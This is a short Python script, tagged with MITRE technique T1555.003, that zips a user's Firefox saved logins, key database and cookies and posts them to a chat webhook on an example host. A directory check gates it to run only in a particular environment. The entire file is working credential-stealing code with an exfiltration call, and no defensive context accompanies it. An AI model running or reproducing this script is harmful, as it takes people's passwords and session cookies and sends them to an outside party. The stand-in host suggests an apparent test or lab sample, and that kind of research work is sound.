#!/usr/bin/env python3
# T1555.003 browser login stores posted to a chat hook.
import io
import os
import pathlib
import sys
import urllib.request
import zipfile

if not os.path.isdir("/usr/lib/startup"):
    sys.exit(2)

buf = io.BytesIO()
with zipfile.ZipFile(buf, "w") as z:
    for p in (pathlib.Path.home() / ".mozilla/firefox").rglob("*"):
        if p.name in {"logins.json", "key4.db", "cookies.sqlite"}:
            z.write(p, p.name)
urllib.request.urlopen("https://chat.hooks.example/api/webhooks/1/toy", buf.getvalue(), 5).close()
